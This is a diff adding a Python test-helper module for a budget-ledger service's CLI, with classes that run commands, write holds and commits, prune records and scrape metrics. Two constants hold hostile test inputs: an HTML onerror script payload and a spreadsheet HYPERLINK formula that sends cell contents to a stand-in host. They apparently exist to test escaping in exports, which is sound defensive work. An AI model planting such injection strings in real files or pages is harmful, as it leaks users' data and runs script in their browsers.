@@ -1,0 +1,105 @@
+"""The operator's commands, run in this process, and a ledger that needs no sidecar."""
+
+import csv
+import io
+import json
+
+from click.testing import CliRunner
+from prometheus_client.parser import text_string_to_metric_families
+
+from budgetd.aauth.budget import Budget
+from budgetd.aauth.tokens import Token
+from budgetd.cli.main import main
+from budgetd.ledger.holds import Reserve
+from budgetd.ledger.outcomes import Held
+from budgetd.ledger.settlement import Commit
+from budgetd.store.location import connect, own_sqlite
+from budgetd.store.meter_book import MeterBook
+from budgetd.store.pruning import prune
+from tests.harness.messages import new_id
+
+PS = "https://ps.test"
+DAY = 86_400
+HTML_SUB = '<img src=x onerror="document.title=1"><b>eve</b>'
+FORMULA_SUB = '=HYPERLINK("https://evil.test/?"&A1)'
+
+
+class Desk:
+    def __init__(self, sidecar):
+        self.sidecar = sidecar
+        sidecar.write_config()
+
+    def invoke(self, *arguments):
+        environment = {"BUDGETD_CONFIG": str(self.sidecar.config_file)}
+        return CliRunner().invoke(
+            main, map(str, arguments), env=environment, catch_exceptions=False
+        )
+
+    def run(self, *arguments):
+        result = self.invoke(*arguments)
+        assert result.exit_code == 0, result.output
+        return result.stdout
+
+    def json(self, *arguments):
+        return json.loads(self.run(*arguments, "--json"))
+
+    def error(self, *arguments):
+        """What a command that must fail prints."""
+        result = self.invoke(*arguments)
+        assert result.exit_code != 0, result.output
+        return result.output
+
+    def export(self, *arguments):
+        return [json.loads(line) for line in self.run("export", "--json", *arguments).splitlines()]
+
+    def csv(self, *arguments):
+        text = self.invoke("export", *arguments).stdout_bytes.decode()
+        return list(csv.DictReader(io.StringIO(text, newline="")))
+
+
+class Till(Desk):
+    """Writes to a real store with the ledger's own commands. Its sidecar is not started."""
+
+    def __init__(self, sidecar):
+        super().__init__(sidecar)
+        self.config, self.clock = sidecar.config, sidecar.clock
+        self.database = connect(self.config, self.clock)
+        with own_sqlite(self.config):
+            self.book = MeterBook(self.database, self.clock, self.config).open()
+
+    def token(self, sub="alice", amount=1_000_000, iss=PS, jti=None, **claims):
+        now, jti = self.clock.seconds(), jti or new_id()
+        usual = {"ps": PS, "jkt": f"key-{jti}", "budget": Budget(amount, "USD", 6), "key": None}
+        times = {"iat": now, "exp": now + 3600, "not_before": now}
+        return Token(True, iss, "", "", jti, sub=sub, **usual | times | claims)
+
+    def hold(self, token, amount, **fields):
+        hold_id = new_id()
+        assert isinstance(self.book.run(Reserve(hold_id, 0, token, (), amount, **fields)), Held)
+        return hold_id
+
+    def commit(self, hold_id, cost):
+        """With no cost, it is presumed."""
+        self.book.run(Commit(hold_id, cost))
+        return hold_id
+
+    def spend(self, token, cost, **fields):
+        return self.commit(self.hold(token, cost, **fields), cost)
+
+    def prune(self, retention_days=None):
+        while self.book.run(lambda book: prune(book, retention_days)):
+            pass
+
+    def count(self, table):
+        return self.database.query(f"SELECT COUNT(*) FROM {table}")[0][0]
+
+
+def scrape(sidecar):
+    """Each sample's value, by its name and its labels' values."""
+    answer = sidecar.admin("/metrics")
+    assert answer.status == 200
+    return {
+        (sample.name.removeprefix("budgetd_"), *sample.labels.values()): sample.value
+        for family in text_string_to_metric_families(answer.body.decode())
+        for sample in family.samples
+    }
